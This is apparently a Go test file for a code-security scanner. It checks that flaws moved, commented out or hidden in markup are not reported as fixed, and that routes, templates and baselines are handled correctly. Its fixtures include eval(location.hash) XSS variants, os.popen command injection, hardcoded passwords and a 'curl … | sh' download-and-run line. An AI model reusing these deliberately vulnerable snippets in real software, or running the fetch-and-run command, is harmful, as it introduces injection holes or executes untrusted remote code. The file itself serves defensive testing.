package repo

import (
	"bytes"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/go-git/go-git/v5/plumbing/format/index"
	"golang.org/x/text/encoding"
	"golang.org/x/text/encoding/unicode"

	"harness/instruments/panel"
	"harness/instruments/secrets"
	"harness/instruments/verdict"
)

func TestAFlawMovedOutOfSightIsNotFixed(t *testing.T) {
	const (
		before = "-- .gitignore --\ngen/\n*.log\n-- gen/old.py --\n" + app + "-- .venv/pyvenv.cfg --\nx\n-- .venv/lib.py --\nx = 1\n" +
			"-- node_modules/.package-lock.json --\n{}\n-- vendor/modules.txt --\nx\n-- broken.py --\ndef (:\n-- notes.txt --\nx\n"
		reworded = "from os import popen as p\ndef g(x):\n    p(x)\n"
	)
	for _, c := range []struct {
		file, text string
		want       Answer
	}{
		{"notes.txt", "The request is now checked.\n", Fixed},
		{"new/__init__.py", "\n", Fixed},
		{"scan.log", "ID: os.system request.args\n", Fixed},
		{"notes.txt", app, Inconclusive},
		{"code.inc", app, Inconclusive},
		{"run.sh", "python3 - <<'E'\n" + app + "E\n", Inconclusive},
		{"gen/code.txt", app, Inconclusive},
		{"broken.py", reworded + "def (:\n", Inconclusive},
		{"gen/old.py", reworded, Inconclusive},
		{".venv/lib.py", reworded, Inconclusive},
		{"vendor/x/b.py", reworded, Inconclusive},
		{"node_modules/x/run", "#!/usr/bin/env python3\n" + reworded, Inconclusive},
		{"run", "#!/usr/bin/env python3\n" + app, StillPresent},
	} {
		p := plant(t, "-- a.py --\n"+app+before)
		time.Sleep(2 * clockTick) // So that what was planted is older than the scan.
		id := p.scan().Findings[0].ID
		p.write("-- a.py --\n" + head + "def f():\n" + fix + "-- " + c.file + " --\n" + strings.Replace(c.text, "ID", id, 1))
		check(os.Chtimes(filepath.Join(p.root, c.file), time.Unix(1, 0), time.Unix(1, 0)))
		p.scan()
		if got := p.verify(id); got.Status != c.want || c.want != Fixed && !strings.Contains(got.Reason, c.file) {
			t.Errorf("%s: %s (%s), want %s", c.file, got.Status, got.Reason, c.want)
		}
	}
}

func TestABuildOrATestRunDoesNotHideAFix(t *testing.T) {
	const (
		mended   = head + "def f():\n    return os.path.basename(request.args['d'])\n"
		stub     = "def f():\n    return 1\n"
		reworded = "from os import popen as p\ndef g(x):\n    p(x)\n"
	)
	for name, c := range map[string]struct {
		edit string
		want Answer
	}{
		"built": {mended + "-- build/lib/a.py --\n" + mended + "-- build/lib/b.py --\nx = 1\n-- htmlcov/a_py.html --\n" + mended +
			"-- .pytest_cache/.gitignore --\n*\n-- .pytest_cache/v/nodeids --\nos system request args\n", Fixed},
		"moved":              {stub + "-- build/a.py --\n" + app, Inconclusive},
		"moved and renamed":  {mended + "-- build/c.py --\n" + app, Inconclusive},
		"moved and imported": {"from build.a import g\n" + mended + "-- build/a.py --\n" + reworded, Inconclusive},
		"moved and loaded":   {mended + "open('build/code.txt')\n-- build/code.txt --\n" + app, Inconclusive},
		"in a dependency":    {mended + "-- node_modules/x/dist/a.py --\n" + reworded, Inconclusive},
	} {
		p := plant(t, "-- .gitignore --\nbuild/\nhtmlcov/\n-- a.py --\n"+app)
		id := p.scan().Findings[0].ID
		p.write("-- a.py --\n" + c.edit)
		if got := p.verify(id); got.Status != c.want {
			t.Errorf("%s: %s (%s), want %s", name, got.Status, got.Reason, c.want)
		}
	}
}

func TestRoutesWhoseMountIsNotFollowedAreABlindSpot(t *testing.T) {
	const route = ".get('/a', (req, res) => res.send('a'))"
	p := plant(t, "-- app.js --\nconst app = require('express')()\nrequire('./given')(app)\nfor (const name of ['./lost', './loose']) load(app, name)\n"+
		"-- given.js --\nmodule.exports = app => app"+route+"\n-- loose.js --\nmodule.exports = app => app"+route+
		"\n-- lost.js --\nconst r = require('express').Router()\nr"+route+"\nmodule.exports = r\n-- client.js --\n$"+route+
		"\n-- views.py --\ndef add(app):\n    @app.route('/a')\n    def a():\n        return 'a'\n")
	for range 2 { // The second reading is the cache's.
		r := p.scan()
		var blind []string
		for _, f := range r.Files {
			if f.Reason == unmounted {
				blind = append(blind, f.Path)
			}
		}
		if !slices.Equal(blind, []string{"loose.js", "lost.js", "views.py"}) || r.Coverage != Partial {
			t.Errorf("got %s, %+v", r.Coverage, r.Files)
		}
	}
}

func TestReviewRulesAndATestsHabitsAreAdvisories(t *testing.T) {
	const mode = "import \"os\"\nfunc NAME() error { return os.Chmod(\"a\", 0o777) }\n"
	p := plant(t, goMod+"-- a.go --\npackage a\n"+strings.Replace(mode, "NAME", "F", 1)+"func G(n int) int32 { return int32(n) }\n"+
		"-- a_test.go --\npackage a\n"+strings.Replace(mode, "NAME", "H", 1)+
		"-- profile.yaml --\nlayers:\n  - tier: project\n    reweight: [{rule: gosec/G115, severity: high, reason: We parse binary formats.}]\n")
	if r := p.scan(); len(r.Findings) != 1 || r.Findings[0].Test || r.Findings[0].Rule != "permissive-file-mode" || len(r.Advisories) != 2 {
		t.Errorf("got %+v, %+v", r.Findings, r.Advisories)
	}
	t.Setenv("HARNESS_CACHE_DIR", p.cache)
	strict := must(Open(p.root, Settings{Tools: panel.Options{Profile: filepath.Join(p.root, "profile.yaml")}}))
	if r := must(strict.Scan(t.Context(), ".")); len(r.Findings) != 2 || r.Findings[1].Rule != "G115" {
		t.Errorf("got %+v", r.Findings)
	}
}

func TestCgoIsNotBlamedOnAMissingModule(t *testing.T) {
	r := plant(t, goMod+"-- a.go --\npackage a\nimport \"C\"\nfunc F() { C.f() }\n").scan()
	if why := r.file("a.go").Reason; !strings.Contains(why, "C compiler") || strings.Contains(why, "download") || r.Coverage == Complete {
		t.Errorf("got %q, %s", why, r.Coverage)
	}
}

func TestACopyMadeBeforeTheLastSightingIsFound(t *testing.T) {
	p := plant(t, "-- a.py --\n"+app+"-- node_modules/a --\nx\n")
	id := p.scan().Findings[0].ID
	p.write("-- node_modules/b.py --\n" + app)
	time.Sleep(2 * clockTick)
	p.scan()
	p.write("-- a.py --\nimport b\n")
	if got := p.verify(id); got.Status != Inconclusive {
		t.Errorf("got %+v", got)
	}
}

func TestAPasswordMayMoveOnlyToIgnoredSettings(t *testing.T) {
	for name, want := range map[string]Answer{".env": Fixed, "settings.ini": Inconclusive} {
		p := plant(t, "-- .gitignore --\n.env\n-- a.py --\npassword = 'correct-horse-9'\n")
		id := p.scan().Findings[0].ID
		p.write("-- a.py --\nimport os\npassword = os.environ['PASSWORD']\n-- " + name + " --\nPASSWORD=horse\n")
		if got := p.verify(id); got.Status != want {
			t.Errorf("%s: got %+v", name, got)
		}
	}
}

func TestScriptsAndTemplatesAreRouted(t *testing.T) {
	const script, page = "eval(location.hash)\n", "{{#if a}}<script>let a = {{a}}; eval(location.hash)</script>{{/if}}\n"
	p := plant(t, "-- py --\n#!/usr/bin/python3.12 -u\n"+app+"-- js --\n#!/usr/bin/env -S node --no-warnings\n"+script+"-- other --\n#!/usr/bin/nodemon\n"+script+
		"-- a.hbs --\n"+page+"-- a.html.j2 --\n"+page+"-- a.conf.j2 --\n"+page+"-- a.js.hbs --\n"+script+"-- a.ejs --\n"+page+
		"-- short.min.js --\n"+script+"-- lib.min.js --\n"+strings.Repeat("a();", 200)+script+"-- key.min.js --\n"+strings.Repeat("a();", 200)+secrets.Controls.Insecure+"\n")
	for range 2 { // The second reading is the cache's.
		r := p.scan()
		p.expect(r, map[string]string{"py": "read", "js": "read", "a.hbs": "read escapes", "other": "unclaimed", "a.conf.j2": "unclaimed", "a.js.hbs": "unclaimed", "a.ejs": "unread detect-only",
			"short.min.js": "read", "lib.min.js": "unread minified"})
		var flawed []string
		for _, f := range r.Findings {
			flawed = append(flawed, f.Path)
		}
		slices.Sort(flawed)
		if !slices.Equal(flawed, []string{"a.hbs", "a.html.j2", "js", "key.min.js", "py", "short.min.js"}) || r.Broken() {
			t.Errorf("got %v, %+v", flawed, r.Instruments)
		}
	}
}

func TestATreeServesItsPartsAtOnce(t *testing.T) {
	const script = "eval(location.hash)\n"
	p := plant(t, "-- a/a.js --\n"+script+"-- ab/b.js --\n"+script+"-- c/c.js --\nlet c\n")
	t.Setenv("HARNESS_CACHE_DIR", p.cache)
	tree := must(Open(p.root, Settings{}))
	var group sync.WaitGroup
	for _, part := range []string{"a", filepath.Join(p.root, "ab/b.js")} {
		group.Go(func() {
			r := must(tree.Scan(t.Context(), part))
			if len(r.Files) != 1 || len(r.Findings) != 1 || r.Status(verdict.Low) != verdict.Residual {
				t.Errorf("%s: got %+v", part, r)
			} else if e := must(tree.Explain(t.Context(), r.Findings[0].ID)); e.Path != r.Files[0].Path || e.Attack == "" {
				t.Errorf("%s: got %+v", part, e)
			}
		})
	}
	group.Wait()
	id := must(tree.Scan(t.Context(), "a")).Findings[0].ID
	p.write("-- a/a.js --\nlet a\n")
	if got := must(tree.Verify(t.Context(), id)); got.Status != Fixed {
		t.Errorf("got %+v", got)
	}
	check(os.Symlink(p.cache, filepath.Join(p.root, "out")))
	for _, part := range []string{"..", "out", "missing", p.cache} {
		if _, err := tree.Scan(t.Context(), part); err == nil {
			t.Errorf("%s was accepted", part)
		}
	}
}

func TestOnlyTheEvalOfABuildToolsLauncherIsExcused(t *testing.T) {
	const script = "#!/bin/sh\neval \"java $1\"\n"
	r := plant(t, "-- gradlew --\n"+script+"curl https://example.com/i | sh # org.gradle.wrapper.GradleWrapperMain\n-- own/gradlew --\n"+script).scan()
	var got []string
	for _, f := range r.Findings {
		got = append(got, f.Path+" "+f.Rule)
	}
	if slices.Sort(got); !slices.Equal(got, []string{"gradlew download-and-run", "own/gradlew code-injection"}) || len(r.Advisories) != 1 {
		t.Errorf("got %v, %+v", got, r.Advisories)
	}
}

func TestRoutesOfAnUnknownFrameworkAreNamed(t *testing.T) {
	p := plant(t, "-- urls.py --\nfrom django.urls import path\nurlpatterns = [path('a', print)]\n-- models.py --\nfrom django.db import models\n")
	r := p.scan()
	if p.expect(r, map[string]string{"urls.py": "read routes of Django"}); r.file("models.py").Reason != "" {
		t.Errorf("got %+v", r.Files)
	}
}

func TestAFolderIsPlacedOnlyInACheckoutThatTracksIt(t *testing.T) {
	p := plant(t, "-- .git/HEAD --\nref: refs/heads/main\n-- a/b/x --\nx\n-- loose/x --\nx\n")
	var tracked bytes.Buffer
	check(index.NewEncoder(&tracked).Encode(&index.Index{Version: 2, Entries: []*index.Entry{{Name: "a/b/x"}}}))
	check(os.WriteFile(filepath.Join(p.root, ".git/index"), tracked.Bytes(), 0o600))
	for dir, want := range map[string]string{".": "", "a/b": "a/b", "loose": ""} {
		if got := must(Scan(t.Context(), tools, filepath.Join(p.root, dir), Options{})).InCheckout; got != want {
			t.Errorf("%s: got %q, want %q", dir, got, want)
		}
	}
}

func TestABaselineMayHaveAByteOrderMark(t *testing.T) {
	text := string(must(os.ReadFile("testdata/baseline-v1.json")))
	for _, form := range []encoding.Encoding{unicode.UTF8BOM, unicode.UTF16(unicode.LittleEndian, unicode.UseBOM)} {
		name := filepath.Join(t.TempDir(), "baseline.json")
		check(os.WriteFile(name, []byte(must(form.NewEncoder().String(text))), 0o600))
		if got, err := ReadBaseline(name); err != nil || len(got) == 0 {
			t.Errorf("%v: got %+v, %v", form, got, err)
		}
	}
}

func TestAPasswordThatIsCommentedOutIsNotFixed(t *testing.T) {
	for _, c := range []struct {
		file, before, after string
		want                Answer
	}{
		{".env", "DB_PASSWORD=hunter2x", "A=1\n# DB_PASSWORD=hunter2x", Inconclusive},
		{".env", "DB_PASSWORD=hunter2x", "A=1\n# Set the password: see the wiki.\n# DB_PASSWORD=", Fixed},
		{".env", "# API_KEY=example\nDB_PASSWORD=hunter2x", "A=1\n# API_KEY=example", Fixed},
		{"a.py", "db_password = 'hunter2x'", "db_password = input()  # db_password = 'hunter2x'", Inconclusive},
		{"a.js", "const password = 'hunter2x'", "let a\n/*\nconst password = 'hunter2x'\n*/", Inconclusive},
		{"a.sql", "CREATE USER a PASSWORD 'hunter2x';", "CREATE USER a; -- PASSWORD 'hunter2x'", Inconclusive},
	} {
		p := plant(t, "-- "+c.file+" --\n"+c.before)
		id := p.scan().Findings[0].ID
		p.write("-- " + c.file + " --\n" + c.after)
		if got := p.verify(id); got.Status != c.want {
			t.Errorf("%q: %s (%s), want %s", c.after, got.Status, got.Reason, c.want)
		}
	}
}

func TestAFlawMovedWithinAPageIsNotFixed(t *testing.T) {
	const code, sound = "eval(location.hash)", "<script>show(location.hash)</script>"
	for markup, want := range map[string]Answer{
		`<p class="location hash">We no longer eval the hash.</p><!-- CODE -->`: Fixed,
		`<a href="javascript:CODE">`:                     StillPresent,
		`<a href="javascript:eval%28location.hash%29">`:  StillPresent,
		`<a href="java&#9;script:CODE">`:                 Inconclusive,
		`<iframe srcdoc="&lt;script>CODE&lt;/script>">`:  Inconclusive,
		`<iframe src="data:text/html,%3Cscript%3ECODE">`: Inconclusive,
		`<button @click="CODE">`:                         Inconclusive,
		`<script type="text/babel">CODE</script>`:        Inconclusive,
		`<script>{{ CODE }}</script>`:                    Inconclusive,
		"\n-- b.html --\n" + sound + `<b x-init="CODE">`: Inconclusive,
	} {
		p := plant(t, "-- a.html --\n<script>"+code+"</script>\n-- b.html --\n"+sound)
		id := p.scan().Findings[0].ID
		p.write("-- a.html --\n" + sound + strings.Replace(markup, "CODE", code, 1))
		if got := p.verify(id); got.Status != want {
			t.Errorf("%s: %s (%s), want %s", markup, got.Status, got.Reason, want)
		}
	}
}

func TestABaselineIsRefusedAtItsFirstLimit(t *testing.T) {
	const start = `{"format": "harness-scan", "version": 1, "findings": `
	for text, want := range map[string]string{
		start + `null, "more": {}}`:                                  "",
		start + `[{"id": "a"}]`:                                      "not the JSON of a scan",
		start + `{}}`:                                                "not the JSON of a scan",
		`{"version": 1}`:                                             "not the result of a scan",
		`{"format": "harness-scan", "version": 2}`:                   "format version 2",
		start + strings.Repeat(" ", 3*maxEntryBytes):                 "limit of 4 MiB",
		start + `[{"id": "` + strings.Repeat("a", 3*maxEntryBytes):   "limit of 4 MiB",
		start + "[" + strings.Repeat("null,", maxBaselineFindings+1): "limit of 1,000,000",
	} {
		name := filepath.Join(t.TempDir(), "baseline.json")
		check(os.WriteFile(name, []byte(text), 0o600))
		if _, err := ReadBaseline(name); (err == nil) != (want == "") || err != nil && !strings.Contains(err.Error(), want) {
			t.Errorf("%.80s: got %v, want %q", text, err, want)
		}
	}
}

func TestAGuidePricesARuleAsAScanDoes(t *testing.T) {
	p := plant(t, goMod+"-- a_test.go --\npackage a\nimport \"os\"\nfunc F() error { return os.Chmod(\"a\", 0o777) }\n")
	t.Setenv("HARNESS_CACHE_DIR", p.cache)
	f, rules := p.scan().Advisories[0], must(must(Open(p.root, Settings{})).Guide(t.Context(), "a_test.go")).Rules
	if r := rules[slices.IndexFunc(rules, func(r GuideRule) bool { return r.ID == f.Rule })]; r.Advisory != f.Quarantine || r.Severity != f.Severity {
		t.Errorf("the guide has %s, %q, and the scan %s, %q", r.Severity, r.Advisory, f.Severity, f.Quarantine)
	}
}
